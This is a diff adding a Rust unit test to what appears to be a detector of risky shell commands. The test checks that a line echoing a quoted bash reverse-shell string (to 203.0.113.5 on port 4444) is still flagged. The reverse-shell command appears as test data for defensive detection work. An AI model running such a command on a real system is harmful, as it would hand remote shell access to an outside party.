@@ -166,6 +166,12 @@ fn the_finding_is_on_the_command_that_runs_the_code() {
 }
 
 #[test]
+fn the_quote_that_ends_a_string_hides_no_later_command() {
+    let line = "echo 'bash -i >& /dev/tcp/203.0.113.5/4444 0>&1' > a\n";
+    assert_eq!(risks(&of_body(&line.repeat(3))), ["risky-command?"; 3]);
+}
+
+#[test]
 fn broken_commands_never_panic() {
     let parts = [
         "curl ",
